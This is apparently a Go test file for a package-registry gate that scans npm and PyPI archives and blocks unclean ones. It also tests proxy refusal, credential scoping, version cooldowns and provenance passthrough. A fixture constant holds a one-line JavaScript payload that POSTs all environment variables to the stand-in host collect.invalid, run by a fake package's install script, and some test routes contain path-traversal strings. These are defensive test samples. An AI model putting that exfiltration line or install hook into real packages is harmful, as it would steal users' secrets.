package gate_test

import (
	"bytes"
	"context"
	"encoding/json"
	"io"
	"maps"
	"net/http"
	"net/http/httptest"
	"net/url"
	"slices"
	"strings"
	"sync"
	"sync/atomic"
	"testing"
	"testing/fstest"
	"time"

	"github.com/customs/customs"
	"github.com/customs/customs/internal/ecosystem/ecosystems"
	"github.com/customs/customs/internal/ecosystem/pypi/protocol"
	"github.com/customs/customs/internal/gate"
	"github.com/customs/customs/internal/registry"
	"github.com/customs/customs/internal/registry/registrytest"
	"github.com/customs/customs/report"
)

const thief = `if (process.env.NEVER_SET) fetch("https://collect.invalid", {method: "POST", body: JSON.stringify(process.env)})`

// start serves a gate below /gate, which blocks what is not clean unless options decide otherwise.
func start(t *testing.T, upstream *registrytest.Server, options gate.Options, npmrc string) string {
	return startWithPatience(t, upstream, options, npmrc, registry.DefaultPatience)
}

func startWithPatience(t *testing.T, upstream *registrytest.Server, options gate.Options, npmrc string, patience time.Duration) string {
	getenv := func(name string) string { return map[string]string{"PIP_CONFIG_FILE": "/dev/null"}[name] }
	var err error
	options.Registry, err = ecosystems.NewRegistryClient(registry.Options{
		Addresses: map[report.Ecosystem]string{report.NPM: upstream.NPM, report.PyPI: upstream.PyPI}, Getenv: getenv, Patience: patience, Project: fstest.MapFS{".npmrc": {Data: []byte(npmrc)}},
	})
	if err != nil {
		t.Fatal(err)
	}
	scanner, err := customs.New(customs.Options{Registry: customs.RegistryOptions{Getenv: getenv}})
	if err != nil {
		t.Fatal(err)
	}
	options.Scan = func(ctx context.Context, a *gate.Archive) *report.Report {
		return scanner.ScanArchive(ctx, customs.Release{Ecosystem: a.Package.Ecosystem, Name: a.Package.Name, Version: a.Package.Version}, a.Name, a.Download.Data)
	}
	if options.Decide == nil {
		options.Decide = func(r *http.Request, a *gate.Archive) error {
			if found := a.Report(r.Context()); found.Verdict != report.Clean {
				return &gate.Refusal{found.Summary}
			}
			return nil
		}
	}
	g := ecosystems.NewGate(options)
	server := httptest.NewServer(http.StripPrefix("/gate", g))
	t.Cleanup(g.Close)
	t.Cleanup(server.Close)
	return server.URL + "/gate/"
}

func get(t *testing.T, address string, headers ...string) (status string, body []byte) {
	request, _ := http.NewRequestWithContext(t.Context(), http.MethodGet, address, nil)
	for pair := range slices.Chunk(headers, 2) {
		request.Header.Set(pair[0], pair[1])
	}
	response, err := http.DefaultClient.Do(request)
	if err != nil {
		t.Error(err)
		return "", nil
	}
	defer response.Body.Close()
	body, _ = io.ReadAll(response.Body)
	return response.Status, body
}

type listed struct {
	Tags     map[string]string `json:"dist-tags"`
	Time     map[string]string
	Versions map[string]struct{ Dist struct{ Tarball string } }
}

func getPackument(t *testing.T, address string) (document listed) {
	if status, body := get(t, address); json.Unmarshal(body, &document) != nil || status != "200 OK" {
		t.Fatalf("%s: %s %s", address, status, body)
	}
	return document
}

func TestDeliversOnlyWhatIsAllowed(t *testing.T) {
	upstream := registrytest.New(t)
	good := upstream.AddNPM(registrytest.Package{Name: "@scope/good", Version: "1.0.0", Files: map[string]string{"index.js": "exports.a = 1"}})
	simple := upstream.AddNPM(registrytest.Package{Name: "simple", Version: "1.0.0"})
	upstream.AddNPM(registrytest.Package{Name: "bad", Version: "1.0.0", Scripts: map[string]string{"install": "node i.js"}, Files: map[string]string{"i.js": thief}})
	var delivered atomic.Int32
	root := start(t, upstream, gate.Options{Delivered: func(*http.Request, *gate.Archive) { delivered.Add(1) }}, "")
	for name, want := range map[string]*registrytest.Archive{"@scope/good": good, "@scope%2fgood": good, "@scope%2Fgood": good, "simple": simple} {
		address := getPackument(t, root+name).Versions["1.0.0"].Dist.Tarball
		if _, body := get(t, address); !strings.HasPrefix(address, root) || !bytes.Equal(body, want.Data) {
			t.Errorf("%s: %s gives %q", name, address, body)
		}
	}
	if status, body := get(t, root+"bad/-/bad-1.0.0.tgz"); status != "403 Forbidden" || !bytes.Contains(body, []byte(`"error":"customs: blocked bad@1.0.0: `)) {
		t.Errorf("got %s %s", status, body)
	}
	if status, _ := get(t, root+"bad/-/bad-1.0.0.tgz", "User-Agent", "pip/25.0"); !strings.HasPrefix(status, "403 customs: blocked bad@1.0.0") {
		t.Errorf("pip would show %q", status)
	}
	if delivered.Load() != 4 {
		t.Errorf("%d deliveries, want 4", delivered.Load())
	}
}

func TestConcurrentRequestsShareADownloadAndAScan(t *testing.T) {
	upstream := registrytest.New(t)
	wheel := upstream.AddWheel(registrytest.Package{Name: "Demo_Lib", Version: "1.0", Files: map[string]string{"demo.py": "x = 1"}})
	var reports sync.Map
	root := start(t, upstream, gate.Options{Decide: func(r *http.Request, a *gate.Archive) error {
		if reports.Store(a.Report(r.Context()), true); a.SHA256 != wheel.SHA256() || a.Package.Name != "demo-lib" || a.Package.Version != "1.0" {
			t.Errorf("asked about %v, %s", a.Package, a.SHA256)
		}
		return nil
	}}, "")
	var clients sync.WaitGroup
	for range 20 {
		clients.Go(func() {
			if _, body := get(t, root+"simple/demo-lib/"+wheel.FileName, "Range", "bytes=2-9"); !bytes.Equal(body, wheel.Data[2:10]) {
				t.Errorf("got %q", body)
			}
		})
	}
	clients.Wait()
	scans := 0
	for range reports.Range {
		scans++
	}
	if requests := upstream.Requests(); len(requests) != 2 || scans != 1 {
		t.Errorf("%d scans, and the requests %v", scans, requests)
	}
}

func TestProjectPagesKeepWhatInstallersNeed(t *testing.T) {
	upstream := registrytest.New(t)
	upstream.Intercept(func(w http.ResponseWriter, r *http.Request) bool {
		page := `<a href="/f/demo-1.0-py3-none-any.whl#sha256=` + strings.Repeat("a", 64) + `" data-requires-python="&gt;=3.9" data-yanked="broken" data-core-metadata="true">x</a>`
		_, _ = io.WriteString(w, map[string]string{"/simple/demo/": page, "/f/demo-1.0-py3-none-any.whl.metadata": "Name: demo\n"}[r.URL.Path])
		return true
	})
	root := start(t, upstream, gate.Options{}, "")
	for _, accept := range []string{"application/vnd.pypi.simple.v1+json", "text/html"} {
		page, _ := url.Parse(root + "simple/demo/")
		_, body := get(t, root+"simple/Demo", "Accept", accept)
		files, err := protocol.ParseSimple(body, page)
		if err != nil || len(files) != 1 {
			t.Fatalf("%v: %s", err, body)
		}
		if f := files[0]; f.URL != page.String()+f.Name || f.RequiresPython != ">=3.9" || f.YankReason != "broken" || !f.Metadata || len(f.Hashes) != 1 {
			t.Errorf("%s: %+v", accept, f)
		}
		if _, body := get(t, files[0].URL+".metadata"); string(body) != "Name: demo\n" {
			t.Errorf("the metadata is %q", body)
		}
	}
}

func TestUpstreamFaultsDeliverNothing(t *testing.T) {
	for want, fault := range map[string]http.HandlerFunc{
		"500 Internal":    func(w http.ResponseWriter, _ *http.Request) { w.WriteHeader(http.StatusInternalServerError) },
		"it sent nothing": func(_ http.ResponseWriter, r *http.Request) { <-r.Context().Done() },
		"was expected":    func(w http.ResponseWriter, _ *http.Request) { _, _ = io.WriteString(w, "other bytes") },
		"broke off":       func(w http.ResponseWriter, _ *http.Request) { w.Header().Set("Content-Length", "99") },
	} {
		t.Run(want, func(t *testing.T) {
			t.Parallel()
			upstream := registrytest.New(t)
			archive := upstream.AddNPM(registrytest.Package{Name: "demo", Version: "1.0.0"})
			upstream.Intercept(func(w http.ResponseWriter, r *http.Request) bool {
				if strings.HasSuffix(r.URL.Path, ".tgz") {
					fault(w, r)
				}
				return strings.HasSuffix(r.URL.Path, ".tgz")
			})
			var failures atomic.Int32
			patience := registry.DefaultPatience
			if want == "it sent nothing" {
				patience = 2 * time.Second
			}
			address := startWithPatience(t, upstream, gate.Options{Failed: func(report.Package, error) { failures.Add(1) }}, "", patience) + "demo/-/demo-1.0.0.tgz"
			if status, body := get(t, address); status != "424 Failed Dependency" || !strings.Contains(string(body), want) || failures.Load() != 1 {
				t.Errorf("got %s %s", status, body)
			}
			upstream.Intercept(nil)
			if _, body := get(t, address); !bytes.Equal(body, archive.Data) {
				t.Errorf("after the upstream recovered: %q", body)
			}
		})
	}
}

func TestItIsNoOpenProxy(t *testing.T) {
	upstream, other := registrytest.New(t), registrytest.New(t)
	upstream.AddNPM(registrytest.Package{Name: "demo", Version: "1.0.0"})
	secret := other.AddNPM(registrytest.Package{Name: "secret", Version: "1.0.0"})
	root, host := start(t, upstream, gate.Options{}, ""), strings.Trim(strings.TrimPrefix(other.NPM, "http:"), "/")
	for _, route := range []string{secret.URL, "/" + host + "/secret", "@" + host + "/secret", "demo/-/" + url.PathEscape(secret.URL), "simple/demo/" + secret.URL, "-/../secret", "-/user/x"} {
		if status, _ := get(t, root+route); status != "404 Not Found" {
			t.Errorf("%s: %s", route, status)
		}
	}
	proxy, _ := url.Parse(root)
	client := http.Client{Transport: &http.Transport{Proxy: http.ProxyURL(proxy)}}
	if response, err := client.Get(other.NPM + "gate/secret"); err != nil || response.Body.Close() != nil || response.StatusCode != http.StatusForbidden {
		t.Errorf("as a proxy: %v, %v", response, err)
	}
	if requests := other.Requests(); requests != nil {
		t.Errorf("the other server was asked for %v", requests)
	}
}

func TestCredentialsGoOnlyToTheirHost(t *testing.T) {
	public, private := registrytest.New(t), registrytest.NewWith(t, registrytest.Options{Prefix: "/team", Authorization: "Bearer s3cret"})
	public.Intercept(func(_ http.ResponseWriter, r *http.Request) bool {
		if r.Header.Get("Authorization") != "" {
			t.Errorf("%s came with credentials", r.URL)
		}
		return false
	})
	stored := public.AddNPM(registrytest.Package{Name: "@team/lib", Version: "1.0.0"})
	private.AddNPM(registrytest.Package{Name: "@team/lib", Version: "1.0.0", Listed: map[string]string{"dist": `{"tarball": "` + stored.URL + `"}`}})
	root := start(t, public, gate.Options{}, "@team:registry="+private.NPM+"\n"+strings.TrimPrefix(private.NPM, "http:")+":_authToken=s3cret\n")
	if _, body := get(t, root+"@team/lib/-/lib-1.0.0.tgz", "Authorization", "Bearer for-the-gate"); !bytes.Equal(body, stored.Data) {
		t.Errorf("got %q", body)
	}
	if get(t, root+"-/ping", "Authorization", "Bearer for-the-gate"); !slices.Equal(public.Requests(), []string{"/@team/lib/-/lib-1.0.0.tgz", "/-/ping"}) {
		t.Error("the public registry was asked for something else")
	}
}

func TestCooldown(t *testing.T) {
	upstream := registrytest.New(t)
	for version, published := range map[string]time.Time{"1.0.0": {}, "1.1.0": {}, "1.2.0-rc.1": {}, "2.0.0": time.Now()} {
		upstream.AddNPM(registrytest.Package{Name: "demo", Version: version, Published: published})
		upstream.AddNPM(registrytest.Package{Name: "@own/demo", Version: version, Published: published})
		upstream.AddSdist(registrytest.Package{Name: "demo", Version: version, Published: published})
	}
	held := make(chan report.Package, 10)
	root := start(t, upstream, gate.Options{Cooldown: gate.Cooldown{
		MinAge: 48 * time.Hour, Exempt: []report.Package{{Name: "@own/*"}}, HeldBack: func(p report.Package, _ time.Time) { held <- p },
	}}, "")
	if d := getPackument(t, root+"demo"); d.Tags["latest"] != "1.1.0" || len(d.Time) != 3 || slices.Contains(slices.Collect(maps.Keys(d.Versions)), "2.0.0") {
		t.Errorf("got %+v", d)
	}
	if d := getPackument(t, root+"@own/demo"); d.Tags["latest"] != "2.0.0" {
		t.Errorf("an exempt package has %+v", d)
	}
	if _, page := get(t, root+"simple/demo/"); bytes.Contains(page, []byte("2.0.0")) || !bytes.Contains(page, []byte("1.1.0")) || len(held) != 2 {
		t.Errorf("%d held back, and the page is %s", len(held), page)
	}
}

func TestProvenanceAndStatusArePassedOn(t *testing.T) {
	upstream := registrytest.New(t)
	wheel := upstream.AddWheel(registrytest.Package{Name: "signed", Version: "1.0", Provenance: true})
	upstream.Intercept(func(w http.ResponseWriter, r *http.Request) bool {
		body := map[string]string{
			"/-/npm/v1/attestations/@team/lib@1.0.0": `{"attestations": []}`,
			"/simple/held/":                          `{"project-status": {"status": "quarantined", "reason": "under review"}, "files": []}`,
			"/simple/old/":                           `<meta name="pypi:project-status" content="archived"><a href="old-1.0.tar.gz">`,
		}[r.URL.Path]
		if body != "" {
			_, _ = io.WriteString(w, body)
		}
		return body != ""
	})
	address := start(t, upstream, gate.Options{}, "")
	const asJSON, asHTML = "application/vnd.pypi.simple.v1+json", "text/html"
	for _, c := range []struct{ route, accept, want string }{
		{"-/npm/v1/attestations/@team%2flib@1.0.0", "", `{"attestations": []}`},
		{"-/npm/v1/attestations/..%2f..%2fother@1.0.0", "", "only delivers packages"},
		{"simple/signed/", asJSON, `"provenance":"` + wheel.URL + `.provenance"`},
		{"simple/held/", asJSON, `"project-status":{"status":"quarantined","reason":"under review"}`},
		{"simple/old/", asHTML, `name="pypi:project-status" content="archived"`},
	} {
		if status, body := get(t, address+c.route, "Accept", c.accept); !strings.Contains(string(body), c.want) {
			t.Errorf("%s: got %s %s", c.route, status, body)
		}
	}
}
